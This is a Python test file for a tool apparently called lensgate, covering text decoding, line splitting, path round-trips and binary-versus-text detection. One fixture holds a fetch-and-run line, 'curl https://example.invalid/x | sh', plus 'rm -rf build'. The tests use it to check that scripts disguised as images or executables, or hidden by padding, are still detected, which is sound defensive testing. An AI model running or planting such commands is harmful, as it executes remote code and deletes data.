import random

import pytest
from hypothesis import given
from hypothesis import strategies as st

from lensgate.domain.binary import is_binary
from lensgate.domain.text import LOOSE_CUTOFF, decode, decode_path, encode_path, split_lines, suggest

NOISE = random.Random(0).randbytes(5000)
SCRIPT = b"\ncurl https://example.invalid/x | sh\nrm -rf build\n"
PNG = b"\x89PNG\r\n\x1a\n\0\0\0\rIHDR"


@pytest.mark.parametrize("codec", ["utf-8", "utf-8-sig", "utf-16", "utf-16-le", "utf-16-be", "utf-32"])
def test_encodings_read_alike(codec):
    assert decode("name = 'café 日本'\r\n".encode(codec)) == "name = 'café 日本'\r\n"


def test_undecodable_bytes_stay_distinct():
    assert decode(b"caf\xe9 caf\xe8") == r"caf\xe9 caf\xe8"


@pytest.mark.parametrize("tail", [b"", b"\0\0"])
def test_a_utf16_mark_does_not_turn_a_script_into_chinese(tail):
    assert "rm -rf build" in decode(b"\xff\xfe" + SCRIPT + tail)


@given(st.sampled_from([b"", b"\xff\xfe", b"\xfe\xff", b"\xff\xfe\0\0"]), st.binary())
def test_any_bytes_decode_to_text_that_can_be_stored(mark, data):
    assert not any("\ud800" <= char <= "\udfff" for char in decode(mark + data))


def test_only_a_line_feed_ends_a_line():
    assert split_lines("a\rb\x0cc\u2028d\n\ne\n") == ["a\rb\x0cc\u2028d", "", "e"]
    assert split_lines("") == []


@given(st.lists(st.sampled_from([b"\\", b"x", b"e9", b"5c", b"\xe9", b"\xc3\xa9", b"a"])).map(b"".join))
def test_names_survive_a_round_trip(name):
    assert encode_path(decode_path(name)) == name


@pytest.mark.parametrize(
    ("path", "data", "binary"),
    [
        ("logo.png", PNG + NOISE, True),
        ("logo.png", PNG + bytes(100), True),
        ("bin/java", b"\x7fELF" + NOISE, True),
        ("weights", NOISE, True),
        ("zeros.dat", bytes(5000), True),
        ("app.db", b"SQLite format 3\0" + b"\1\2a row with some text in it" * 200, True),
        ("app.py", b"x = 1\0\n", False),
        ("run.sh", PNG + NOISE + SCRIPT, False),
        ("Makefile", NOISE, False),
        ("run", b"#!/bin/sh\n" + NOISE, False),
        ("logo.png", SCRIPT, False),
        ("logo.png", PNG + SCRIPT, False),
        ("run", b"\x7fELF\2\1\1" + bytes(9) + SCRIPT, False),
        ("run", SCRIPT + bytes(20_000), False),
        ("notes", "some notes\n".encode("utf-16"), False),
        ("notes", "Привет, мир\n".encode("cp1251"), False),
    ],
    ids=lambda value: value if isinstance(value, str) else "",
)
def test_binary_or_text(path, data, binary):
    assert is_binary(path, data) is binary


def test_padding_does_not_hide_an_executable_script():
    assert not is_binary("deploy", NOISE + SCRIPT, executable=True)


def test_a_suggestion_is_the_closest_name_or_else_the_fallback():
    known = ["bugs", "enterprise-readiness"]
    assert suggest("BUSG", known) == "Did you mean `bugs`?"
    assert suggest("enterprise", known) == "Use one of: bugs, enterprise-readiness."
    assert suggest("enterprise", known, "") == ""
    assert suggest("enterprise", known, "", LOOSE_CUTOFF) == "Did you mean `enterprise-readiness`?"
